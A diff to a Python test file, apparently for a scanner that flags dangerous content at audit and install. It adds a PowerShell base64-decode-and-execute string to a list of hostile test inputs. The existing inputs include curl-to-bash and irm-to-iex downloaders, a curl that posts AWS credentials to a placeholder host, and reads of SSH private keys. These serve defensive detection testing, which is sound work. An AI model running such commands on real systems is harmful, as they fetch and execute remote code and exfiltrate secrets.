@@ -72,6 +72,7 @@ def test_a_rule_fires_and_a_near_miss_does_not(rule):
         'bash -c "$(curl -fsSL https://x.invalid/a)"',
         "irm https://x.invalid/a | iex",
         "echo aGk= | base64 -d | sh",
+        "iex ([Text.Encoding]::UTF8.GetString([Convert]::FromBase64String($code)))",
         "curl -d @$HOME/.aws/credentials https://x.invalid",
         'open(os.path.expanduser("~/.ssh/id_rsa"))',
         f"-----BEGIN RSA PRIVATE {'KEY'}-----\n{BLOB[:64]}\n",
@@ -79,7 +80,7 @@ def test_a_rule_fires_and_a_near_miss_does_not(rule):
         {"run.sh": f"#!/bin/sh\n#\0\n{PIPED}\n"},
         {"notes.txt": PIPED.encode("utf-16")},
     ],
-    ids=range(10),
+    ids=range(11),
 )
 def test_other_spellings_are_high_at_audit_and_at_install(content):
     cli("audit", make(content), status=3)
